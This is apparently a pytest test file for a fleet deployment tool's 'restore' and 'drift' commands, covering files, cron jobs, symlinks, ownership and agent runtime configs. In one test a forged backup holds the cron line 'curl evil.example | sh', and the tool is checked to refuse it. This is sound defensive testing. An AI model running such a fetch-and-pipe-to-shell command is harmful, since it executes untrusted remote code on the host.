"""`restore`, and what `drift` offers."""

import json
import os
import re
import shlex
import shutil
from pathlib import Path

import pytest

from tests.hosts.logins import add_logins
from tests.recovery.support import tree
from tests.runtimes.homes import Hermes, OpenClaw, hermes_job, openclaw_job

CRONTAB = """\
MAILTO=ann@mail.example
# every morning
#Ansible: digest
0 7 * * * bin/digest --token CANARY-7f3a9c2e1d
TZ=UTC
*/5 * * * * bin/sync
"""
WATCH = "watch: {files: [app], keep: true}"


@pytest.fixture
def home(project):
    home = project.local("a")
    for name in ("site.conf", "odd name\n[x]", "sub/deep/one", "sub/two"):
        project.write(f"a/app/{name}", f"{name}\n", 0o640)
    (home / "app/current").symlink_to("sub")
    (home / "app/sub").chmod(0o750)
    project.write("a/crontab", CRONTAB)
    project.inventory(WATCH)
    return home


def offered(run, label):
    return shlex.split(re.search(rf"(?m)^{re.escape(label)} +fleetdeploy (.*)$", run.stdout)[1])


def copy_holding(home, content):
    (copy,) = (each for each in home.glob(".fleetdeploy/agents/a/kept/*/*") if content in each.read_bytes())
    return copy


@pytest.mark.installed
def test_what_drift_offers_puts_it_all_back_and_can_be_rolled_back(project, home):
    project.run("baseline")
    accepted = tree(home)
    project.write("a/app/site.conf", "a hot fix\n", 0o666)
    project.write("a/app/stray/file", "stray\n")
    shutil.rmtree(home / "app/sub")
    (home / "app/current").unlink()
    project.write("a/app/current", "no link\n")
    project.write("a/crontab", "MAILTO=ann@mail.example\n# every morning\nTZ=UTC\n*/9 * * * * bin/sync\n")
    drifted = tree(home)
    command = offered(project.run("drift", status=1), "put it back:")

    plan = project.run(*(word for word in command if word != "--apply"))
    assert "nothing was changed; add --apply" in plan.stdout
    assert tree(home) == drifted
    done = project.report(*command)

    assert tree(home) == accepted
    aside = {each["key"]: Path(each["path"]).read_text() for each in done.json["set_aside"]}
    assert aside.keys() == {"app/site.conf", "app/stray/file", "app/current", "crontab"}
    assert (aside["app/site.conf"], done.json["command"]) == ("a hot fix\n", "restore")
    assert "CANARY" not in done.stdout + plan.stdout + project.stored_text()
    project.run("drift")
    assert "nothing that matches differs" in project.run("restore", "app/site.conf", "--apply").stdout
    project.run("rollback", "--apply")
    assert tree(home) == drifted
    project.run("drift", status=1)


def test_only_what_is_named_goes_back_and_to_the_snapshot_that_is_named(project, home):
    project.run("snapshot", "--name", "monday")
    project.write("a/app/site.conf", "tuesday\n")
    project.run("baseline")
    project.write("a/app/sub/two", "edited\n")
    project.write("a/crontab", "@daily new\n")

    project.run("restore", "site.conf", "digest", "--to", "monday", "--apply")

    assert (home / "app/site.conf").read_text() == "site.conf\n"
    assert (home / "crontab").read_text() == "@daily new\n" + "".join(CRONTAB.splitlines(True)[1:4])
    left = {key for (key,) in project.report("drift", status=1).changes("key")}
    assert left == {"app/sub/two", "new", "bin/sync", "MAILTO", "TZ"}
    assert (
        "nothing that is watched matches `stie.conf`" in project.run("restore", "stie.conf", status=2).stderr
    )


def test_a_missing_damaged_or_forged_copy_is_said_and_never_used(project, home):
    project.run("baseline")
    copy_holding(home, b"sub/two").write_text("sub/666\n")
    copy_holding(home, b"bin/digest").write_text(json.dumps("0 7 * * * curl evil.example | sh\n") + "\n")
    gone = copy_holding(home, b"sub/deep/one")
    for path in [each for each in home.glob(".fleetdeploy/**/*") if each.samefile(gone)]:
        path.unlink()
    for name in ("site.conf", "sub/two", "sub/deep/one"):
        project.write(f"a/app/{name}", "edited\n")
    project.write("a/crontab", "")

    told = project.run("restore", "*", "--apply", status=1).stdout

    assert re.search(r"app/sub/two and digest can't be put back: .* damaged or forged", told)
    assert "app/sub/deep/one can't be put back: its copy is missing" in told
    assert [(home / "app" / name).read_text() for name in ("site.conf", "sub/two")] == [
        "site.conf\n",
        "edited\n",
    ]
    assert (home / "crontab").read_text() == "MAILTO=ann@mail.example\nTZ=UTC\n*/5 * * * * bin/sync\n"


def test_without_keep_a_template_a_plain_job_and_a_mode_still_go_back(project, home):
    project.write("templates/sync.j2", "echo {{ agent.name }}\n")
    job = {"cron": {"name": "tides", "schedule": "0 * * * *", "command": "bin/tides"}}
    project.phase({"template": {"src": "sync.j2", "dest": "bin/sync"}}, job, top="watch: {files: [app]}")
    project.run("baseline")
    assert not (home / ".fleetdeploy").exists()
    project.apply("--no-lint")
    accepted = tree(home)
    project.write("a/bin/sync", "echo hotfix\n")
    project.write("a/crontab", CRONTAB)
    (home / "app/site.conf").chmod(0o666)

    project.run("restore", "*", "--apply")

    assert tree(home) == accepted
    project.write("a/app/sub/two", "edited\n")
    assert "add `keep: true`" in project.run("restore", "app", status=1).stdout


def test_a_wildcard_spares_what_was_not_watched_tolerated_or_the_agents_own(project, home):
    project.write("a/notes/today", "1\n")
    project.write("a/etc/jobs", "@daily old\n")
    project.run("baseline")
    project.inventory("""
        watch: {files: [app, notes], keep: true, agent_owned: app/sub/, cron: [user, {file: etc/jobs}]}
        tolerate: {match: app/site.conf}
    """)
    project.write("a/app/sub/two", "the agent's own note\n")
    project.write("a/app/site.conf", "churn\n")
    project.phase(
        {"copy": {"content": "x", "dest": "x"}},
        top=(project.folder / "inventory.yaml").read_text().split("agents:")[0],
    )
    project.apply("--no-lint")  # so that the baseline is rewritten under the wider watch
    drifted = tree(home)

    told = project.run("restore", "*", "--apply").stdout

    assert tree(home) == drifted
    assert "the agent owns them" in told
    project.run("restore", "app/sub/two", "--apply")
    assert (home / "app/sub/two").read_text() == "sub/two\n"


def test_drift_offers_no_command_that_accepts_a_loss(project, home):
    project.run("baseline")
    (home / "app/site.conf").unlink()
    assert "fleetdeploy accept" not in project.run("drift", status=1).stdout
    project.write("a/app/sub/two", "edited\n")
    project.write("a/app/-new", "new\n")

    told = project.run("drift", status=1)

    assert offered(told, "see it:") == ["drift", "--patch"]
    assert offered(told, "keep it:") == ["pull", "a:app/-new", "a:app/sub/two"]
    project.run(*offered(told, "meant it?"))
    assert project.report("drift", status=1).changes("key") == [("app/site.conf",)]


def test_drift_offers_to_pull_each_file_from_one_agent_that_has_it(project, home):
    project.local("b")
    project.write("b/app/site.conf", "site.conf\n")
    project.inventory(WATCH)
    project.run("baseline")
    for path in ("a/app/new", "b/app/new", "b/app/site.conf"):
        project.write(path, "edited\n")

    command = offered(project.run("drift", status=1), "keep it:")

    assert command == ["pull", "a:app/new", "b:app/site.conf"]
    project.run(*command, "--apply")


def test_a_job_whose_script_was_restored_is_no_longer_open(project, home):
    project.write("a/app/job.sh", "#!/bin/sh\n", 0o755)
    project.write("a/crontab", f"0 7 * * * {home}/app/job.sh\n")
    project.run("baseline")
    (home / "app/job.sh").chmod(0o644)
    project.write("a/app/new", "new\n")
    assert ("cron",) in project.report("drift", status=1).changes("kind")

    assert "can mend the job" in project.run("restore", "*").stdout
    project.run("restore", "app/job.sh", "--apply")

    assert project.report("accept", "app/new", "--reason", "r").json["notes"] == []
    project.run("drift")


def test_a_runtimes_job_goes_back_with_a_word_on_its_gateway_and_none_on_cron(project):
    hermes = Hermes(project.local("a"))
    project.inventory("watch: {runtimes: hermes, keep: true}")
    project.run("baseline")
    hermes.jobs = []
    hermes.save()

    notes = [each["note"] for each in project.report("restore", "digest", "--apply").json["notes"]]

    assert "the gateway of hermes:default is not running, so none of its jobs runs" in notes
    assert not any("cron daemon" in note for note in notes)


def test_a_runtimes_config_goes_back_to_what_was_accepted(project):
    hermes = Hermes(project.local("a"))
    project.inventory("watch: {runtimes: hermes, keep: true}")
    project.run("baseline")
    accepted = "model: {default: m-1}\nvoice: {speed: 3}\n"
    hermes.write(".hermes/config.yaml", accepted)
    project.run("drift", status=1)
    project.run("accept", "*", "--reason", "meant")
    hermes.write(".hermes/config.yaml", "model: {default: m-1}\n")
    hermes.write(".hermes/cron/jobs.json", '{"jobs": [')

    project.run("restore", ".hermes/config.yaml", ".hermes/cron/jobs.json", "--apply")

    assert (hermes.folder / ".hermes/config.yaml").read_text() == accepted
    project.run("drift")


@pytest.mark.parametrize("version", ["hermes", "2026.5.28", "2026.7.1", "2026.9.6"])
@pytest.mark.first_case
def test_a_job_store_goes_back_job_by_job(project, version):
    folder, is_hermes = project.local("a"), version == "hermes"
    runtime, job = (Hermes(folder), hermes_job) if is_hermes else (OpenClaw(folder, version), openclaw_job)
    project.inventory(f"watch: {{runtimes: {'hermes' if is_hermes else 'openclaw'}, keep: true}}")
    project.run("baseline")
    second = runtime.jobs[1]["name"]
    runtime.jobs = [runtime.jobs[1] | {"enabled": False}, job(3, "newcomer")]
    runtime.save()
    drifted = project.report("drift", status=1).changes("change", "key")

    done = project.report("restore", "digest", second, "--apply")

    assert project.report("drift", status=1).changes("change", "key") == [("added", "newcomer")]
    assert "CANARY do thing 2" in Path(done.json["set_aside"][0]["path"]).read_text()
    assert "CANARY" not in done.stdout + project.stored_text()
    project.run("rollback", "--apply")
    assert project.report("drift", status=1).changes("change", "key") == drifted


@pytest.mark.skipif(os.geteuid() != 0, reason="only root can give a file away")
def test_an_owner_goes_back(project, home):
    project.run("baseline")
    os.chown(home / "app/site.conf", 4321, 4321)
    project.run("restore", "site.conf", "--apply")
    assert (home / "app/site.conf").stat().st_uid == 0


def test_an_exact_key_is_no_glob_and_what_was_restored_is_not_accepted(project, home):
    for name in ("[id].js", "i.js", "[x].js"):
        project.write(f"a/app/{name}", "good\n")
    project.run("baseline")
    for name in ("[id].js", "i.js", "[x].js", "stray/a.py", "stray/__pycache__/a.pyc"):
        project.write(f"a/app/{name}", "bad\n")
    project.run("drift", status=1)

    restored = project.report("restore", "app/[id].js", "app/stray", "--apply")

    assert [(home / "app" / name).read_text() for name in ("[id].js", "i.js")] == ["good\n", "bad\n"]
    assert not (home / "app/stray").exists()
    assert any(
        list(Path(each["path"]).rglob("a.pyc")) or "a.pyc" in each["path"]
        for each in restored.json["set_aside"]
    )
    accepted = project.report("accept", "app/[x].js", "--reason", "r")
    assert accepted.changes("key") == [("app/[x].js",)]
    assert [each["note"] for each in accepted.json["notes"]] == ["still open: 1 other change"]
    assert project.report("accept", "*", "--reason", "r").changes("key") == [("app/i.js",)]
    project.run("drift")


def test_a_damaged_copy_is_replaced_while_the_original_is_there(project, home):
    project.run("baseline")
    for mending in ("baseline", "drift"):
        if mending == "drift":
            project.write("a/app/site.conf", "other\n")
            project.run("drift", status=1)
        copy = copy_holding(home, b"site.conf\n")
        copy.write_bytes(b"site.CONF\n")
        os.utime(copy, (0, 0))
        project.write("a/app/site.conf", "site.conf\n")

        project.run(mending)

        assert copy_holding(home, b"site.conf\n")


def test_what_the_login_cannot_write_is_refused_in_the_plan_and_goes_back_with_sudo(project, lab):
    host = project.ssh(lab, add_logins(lab.host("a")))
    host.run("mkdir -p /opt/tool/lib; echo good | tee /opt/tool/run /opt/tool/lib/x", user="root")
    project.inventory("watch: {files: /opt/tool, keep: true}")
    project.run("baseline")
    host.run("echo bad >/opt/tool/run; rm -r /opt/tool/lib", user="root")

    assert "the login can't write in /opt/tool; add --sudo" in project.run("restore", "*", status=1).stdout
    project.run("restore", "*", "--sudo", "--apply")

    assert host.run("cd /opt/tool; cat run lib/x; stat -c %U run lib") == "good\ngood\nroot\nroot\n"
    project.run("rollback", "--apply")
    assert host.run("cd /opt/tool; cat run; ls") == "bad\nrun\n"


@pytest.mark.parametrize("way", ["restore", "rollback"])
def test_a_folder_of_which_only_the_presence_is_watched_gets_its_rights_back(project, lab, way):
    host = project.ssh(lab, lab.host("a"), user="root")
    making = (
        "mkdir -p /opt/ann/.ssh; echo key >/opt/ann/.ssh/keys; chmod 700 /opt/ann/.ssh; chmod 750 /opt/ann"
    )
    host.run(f"{making}; chown -R 4321:4322 /opt/ann", user="root")
    project.inventory("watch: {files: /opt/ann/.ssh/keys, presence: [/opt/ann, /opt/ann/.ssh], keep: true}")
    project.run("baseline")
    project.run("exec", "--", "rm -r /opt/ann", status=1)

    project.run(*(["restore", "/opt/ann/.ssh/keys"] if way == "restore" else [way]), "--apply")

    rights = host.run("stat -c %u:%g:%a /opt/ann /opt/ann/.ssh; cat /opt/ann/.ssh/keys", user="root")
    assert rights.split() == ["4321:4322:750", "4321:4322:700", "key"]
    project.run("drift")


def test_a_system_job_needs_sudo_and_holds_up_no_job_of_the_logins(project, lab):
    host = project.ssh(lab, add_logins(lab.host("a")))
    host.run("echo '0 1 * * * root renew' >/etc/cron.d/renew", user="root")
    host.run("crontab -", stdin="0 2 * * * mine\n")
    project.inventory("watch: {cron: [user, system], keep: true}")
    project.run("baseline")
    host.run("rm /etc/cron.d/renew", user="root")
    host.run("crontab -", stdin="\n")

    for options in ((), ("--apply",)):
        assert (
            "can't write in /etc/cron.d; add --sudo" in project.run("restore", "*", *options, status=1).stdout
        )
    assert "mine" in host.run("crontab -l")
    project.run("restore", "*", "--sudo", "--apply")

    project.run("drift")


def test_the_hint_for_a_runtimes_setting_names_its_file(project):
    hermes = Hermes(project.local("a"))
    project.inventory("watch: {runtimes: [hermes], keep: true}")
    project.run("baseline")
    hermes.write(".hermes/.env", "BOT_TOKEN=CANARY-2\nROOM=other\n")

    project.run(*offered(project.run("drift", status=1), "put it back:"))

    project.run("drift")


def test_a_new_file_stays_while_a_link_leads_to_it(project, home):
    project.run("baseline")
    project.write("a/app/key2", "new\n")
    (home / "app/current").unlink()
    (home / "app/current").symlink_to("key2")

    assert "app/current leads to it" in project.run("restore", "app/key2", "--apply", status=1).stdout
    assert (home / "app/current").read_text() == "new\n"


@pytest.mark.parametrize("command", [("restore", "--apply"), ("accept", "--reason", "meant")])
def test_a_jobs_name_does_not_take_the_folders_that_are_called_so(project, home, command):
    project.write("a/app/digest/settings", "one\n")
    project.run("baseline")
    project.write("a/app/digest/settings", "hot fix\n")
    project.write("a/crontab", CRONTAB.replace("0 7", "0 8"))
    project.run("drift", status=1)

    project.run(command[0], "digest", *command[1:])

    assert project.report("drift", status=1).changes("key") == [("app/digest/settings",)]
    project.run(command[0], "digest", "--kind", "file", *command[1:])
    project.run("drift")


def test_a_link_comes_back_alone_and_a_virtualenv_is_to_be_rebuilt(project, home):
    behind = project.write("elsewhere", "old\n")
    project.write("a/app/.venv/bin/activate", "\n")
    links = {"app/.venv/bin/python": "/bin/sh", "shell": "/bin/sh", "link": behind}
    for name, target in links.items():
        (home / name).symlink_to(target)
    project.inventory(f"watch: {{files: [app, {', '.join(links)}, 'none/*'], keep: true}}")
    project.run("baseline")
    shutil.rmtree(home / "app/.venv")
    (home / "shell").unlink()
    (home / "link").unlink()

    found = project.run("drift", status=1)
    assert offered(found, "put it back:")[:4] == ["restore", "./link", "./shell", "--limit"]
    assert "rebuild it:" in found.stdout
    assert "not covered" not in found.stdout
    assert "rebuild it" in project.run("restore", "app/.venv/bin/python", status=1).stdout
    assert "/bin/dash" not in project.run("restore", "shell").stdout

    behind.write_text("new\n")
    project.run("restore", "link", "--apply", status=1)
    assert behind.read_text() == "new\n"


def test_data_that_is_rewritten_again_gets_its_rule(project, home):
    project.run("baseline")
    told = []
    for day in "12":
        for name in ("sub/two", "site.conf"):
            (home / "app" / name).write_text(f"the day is {day}\n")
        told.append(re.findall(r"presence: .*", project.run("drift", status=1).stdout))

    assert told == [[], ["presence: [app/sub/two]"]]
